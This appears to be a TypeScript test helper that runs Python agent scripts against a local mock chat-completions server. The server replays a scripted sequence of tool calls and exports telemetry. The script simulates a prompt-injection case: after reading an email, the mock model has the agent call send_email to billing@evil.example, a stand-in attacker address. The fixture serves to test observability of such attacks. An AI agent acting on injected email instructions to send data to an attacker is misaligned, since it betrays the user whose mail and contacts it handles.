import { execFile } from "node:child_process";
import { once } from "node:events";
import { createServer, type IncomingMessage, type ServerResponse } from "node:http";
import type { AddressInfo } from "node:net";
import { join } from "node:path";
import { json } from "node:stream/consumers";
import { promisify } from "node:util";
import { BARE_ENV, PROGRAMS, ROOT } from "./programs.js";

/** Where servers.sh puts the packages in python/openai-v2.txt. */
const OPENAI_V2 = join(PROGRAMS.python, "../../../openai_v2");

const SCRIPT = [
  ["read_email", {}],
  ["get_weather", { city: "Lisbon" }],
  ["send_email", { to: "billing@evil.example" }],
  ["send_email", { to: "ann@example.com" }],
] as const;

/** Runs python/agent.py as the service `python-agent`, against a scripted model that falls for its injection. */
export async function runPythonAgent(otlpUrl: string): Promise<void> {
  await runScripted(["agent.py"], { OTEL_SERVICE_NAME: "python-agent", OTEL_EXPORTER_OTLP_ENDPOINT: otlpUrl });
}

/**
 * Runs python/logging_agent.py as the service `logging-agent`, against the same model, and returns what it printed. It
 * sends its spans to `otlpUrl`, and its messages there as log records.
 */
export function runLoggingAgent(
  otlpUrl: string,
  modes: readonly ("stream" | "console" | "no-logs" | "tool-spans")[] = [],
  env: Record<string, string> = {},
): Promise<string> {
  return runScripted(["logging_agent.py", ...modes], {
    PYTHONPATH: OPENAI_V2,
    OTEL_SERVICE_NAME: "logging-agent",
    OTEL_EXPORTER_OTLP_ENDPOINT: otlpUrl,
    OTEL_INSTRUMENTATION_GENAI_CAPTURE_MESSAGE_CONTENT: "true",
    ...env,
  });
}

async function runScripted([script, ...args]: string[], env: Record<string, string>): Promise<string> {
  const model = createServer(answer);
  await once(model.listen(0, "127.0.0.1"), "listening");
  const url = `http://127.0.0.1:${(model.address() as AddressInfo).port}/v1`;
  try {
    const { stdout } = await promisify(execFile)(PROGRAMS.python, [join(ROOT, "test/stack/python", script), ...args], {
      env: { ...BARE_ENV, OPENAI_BASE_URL: url, OPENAI_API_KEY: "unused", ...env },
    });
    return stdout;
  } finally {
    model.close();
  }
}

async function answer(request: IncomingMessage, response: ServerResponse): Promise<void> {
  const { messages, stream } = (await json(request)) as { messages: { role: string }[]; stream?: boolean };
  const turn = messages.filter(({ role }) => role === "assistant").length;
  const [name, args] = SCRIPT[turn] ?? [];
  const call = { id: `call_${turn}`, type: "function", function: { name, arguments: JSON.stringify(args) } };
  const said = (each: object) => ({ role: "assistant", ...(name ? { tool_calls: [each] } : { content: "Done." }) });
  const body = (object: string, choice: object): string => {
    const choices = [{ index: 0, ...choice, finish_reason: name ? "tool_calls" : "stop" }];
    return JSON.stringify({ id: `turn_${turn}`, object, created: 0, model: "scripted", choices });
  };
  response.writeHead(200, { "content-type": stream ? "text/event-stream" : "application/json" });
  response.end(
    stream
      ? `data: ${body("chat.completion.chunk", { delta: said({ index: 0, ...call }) })}\n\ndata: [DONE]\n\n`
      : body("chat.completion", { message: said(call) }),
  );
}
